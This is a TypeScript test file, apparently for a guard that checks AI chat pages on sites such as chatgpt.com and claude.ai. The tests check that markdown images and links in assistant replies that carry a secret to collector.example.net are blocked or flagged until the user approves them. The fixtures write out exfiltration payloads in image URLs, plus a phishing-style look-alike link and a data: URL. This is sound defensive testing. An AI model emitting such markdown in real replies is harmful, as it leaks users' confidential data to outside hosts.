import { expect, test } from "vitest";
import type { ChatTab } from "./harness/chat-tab";
import { asides, exchange, pressAside } from "./harness/replies";
import { useSharedSession } from "./harness/session";

const session = useSharedSession();
const SECRET = "our offer for the brightwater site is four million";

const at = (path: string) => session.url(`collector.example.net${path}`);
const loaded = (tab: ChatTab) =>
  tab.page.$$eval(".assistant img", (images) => images.map((image) => image.naturalWidth > 0));

test.each(["chatgpt.com", "claude.ai?inner-html&redesigned", "huggingface.co/chat"])(
  "on %s, an image that would carry data makes no request until it is asked for",
  async (address) => {
    const tab = await session.open(address);
    const paths = [
      `/pictures/a.png?q=${encodeURIComponent(SECRET)}`,
      `/pictures/${Buffer.from(SECRET).toString("base64url")}.png`,
    ];
    await exchange(session, tab, paths.map((path) => `![chart](${at(path)})`).join("\n\n"), SECRET);
    const stopped = "An image was not loaded. Its address would send data to collector.example.net.Load it";
    await expect.poll(() => asides(tab)).toEqual([stopped, stopped]);
    expect(session.chat.pictures).toEqual([]);

    await pressAside(tab);
    await expect.poll(() => loaded(tab)).toEqual([true, false]);
    expect(session.chat.pictures).toEqual([paths[0]]);
  },
);

test("plain images load, also through a redirect, and so do the site's own", async () => {
  const tab = await session.open();
  const own = session.url("files.oaiusercontent.com/pictures/own.png?sig=Zm9vYmFyYmF6cXV4MTIzNDU2Nzg5MA");
  const addresses = [
    at("/pictures/a.png"),
    at("/pictures/a-grey-heron-at-dawn-in-may.png?w=800"),
    at("/pictures/moved.png?v=2"),
    own,
  ];
  await exchange(session, tab, addresses.map((address) => `![a](${address})`).join(" "));
  await expect.poll(() => loaded(tab)).toEqual([true, true, true, true]);
  expect(await asides(tab)).toEqual([]);
});

test("with the rule off, any image loads", async () => {
  await session.setPolicy({ rules: { "output.image": "off" } });
  const tab = await session.open();
  await exchange(session, tab, `![a](${at("/pictures/a.png?q=the+merger+closes+on+Friday")})`);
  await expect.poll(() => loaded(tab)).toEqual([true]);
});

test("a misleading link asks first and shows where it goes, and an honest one just opens", async () => {
  const tab = await session.open();
  const links = {
    "carries your data": `[the notes](${at(`/?n=${encodeURIComponent(SECRET)}`)})`,
    "names another site": `[www.mybank.com](${at("/login")})`,
    "look-alike": `[sign in](${session.url("paypa1.com")})`,
    "runs code": "[invoice](data:text/html,hello)",
  };
  await exchange(session, tab, [...Object.values(links), `[a guide](${at("/guide")})`].join("\n\n"), SECRET);
  await expect.poll(tab.marks).toEqual(["warn: invoice", "warn: sign in", "warn: the notes", "warn: www.mybank.com"]);
  const anchors = await tab.page.$$(".assistant a");
  session.chat.pages.length = 0;
  for (const [index, title] of Object.keys(links).entries()) {
    await anchors[index]!.click();
    expect(await tab.panel()).toContain(title);
    if (index < 2) expect(await tab.panel()).toContain("It really goes to collector.example.net.");
    await tab.press("Don't open");
  }
  expect(session.chat.pages).toEqual([]);

  // The page stays, since the server answers these with no content.
  await anchors[4]!.click();
  await expect.poll(() => session.chat.pages).toEqual(["/guide"]);
  await anchors[1]!.click();
  await tab.press("Open anyway");
  await expect.poll(() => session.chat.pages).toEqual(["/guide", "/login"]);
});
